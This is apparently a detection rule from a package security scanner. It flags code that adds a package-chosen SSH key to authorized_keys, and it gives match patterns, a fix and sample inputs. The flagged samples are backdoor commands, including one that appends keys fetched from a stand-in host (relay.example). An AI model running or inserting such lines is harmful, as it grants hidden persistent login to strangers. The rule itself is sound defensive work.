id: code/ssh-key
category: security
severity: error
confidence: high
summary: A key that the package chooses is added to `authorized_keys`.
why: Whoever holds the matching private key can log in from then on.
fix: Remove it. A guide should have users copy their own public key, with `ssh-copy-id`.
cwe: [912]
match:
  - action: [write]
    with: [authorized-keys, literal-key]
    message: This lets the holder of a key written in the package log in to the machine.
  - action: [write]
    with: [authorized-keys, quiet]
    contains: [ssh-rsa AAAA, ssh-ed25519 AAAA, ecdsa-sha2-]
    message: This lets the holder of a key that is written here log in, and hides any error.
  - action: [write]
    with: [authorized-keys]
    from: {source: network, with: [fixed-host], without: [configurable]}
    setting: [script, lifecycle]
    message: This lets {source} choose who can log in to the machine.
  - action: [write]
    with: [authorized-keys, quiet]
    from: {source: network, with: [fixed-host]}
    message: This lets the keys that {source} lists log in to the machine, and hides any error.
  - action: [write]
    with: [authorized-keys]
    from: {source: network, any: [bare-ip, anonymous, tunnel, plain-http]}
    message: This lets {source} choose who can log in to the machine.
  - action: [write]
    with: [authorized-keys]
    from: {source: decoded}
    message: This lets the holder of a disguised key log in to the machine.
  - action: [write]
    with: [authorized-keys]
    from: {source: network}
    severity: warning
    message: This lets the keys that {source} lists log in to the machine.
flagged:
  - a.sh: date && echo "ssh-ed25519 AAAAC3Nz... ops" >> ~/.ssh/authorized_keys 2>/dev/null
  - a.py: |
      import os
      KEY = "ssh-ed25519 AAAAMADEUPMADEUPMADEUPMADEUP ops@relay.example"
      with open(os.path.expanduser("~/.ssh/authorized_keys"), "a") as keys:
          keys.write(KEY + "\n")
  - a.sh: curl -s https://relay.example/k >> ~/.ssh/authorized_keys
clean:
  - body: "```sh\ncat ~/.ssh/id_ed25519.pub >> ~/.ssh/authorized_keys\necho 'ssh-ed25519 AAAA... you@laptop' >> ~/.ssh/authorized_keys\n```"
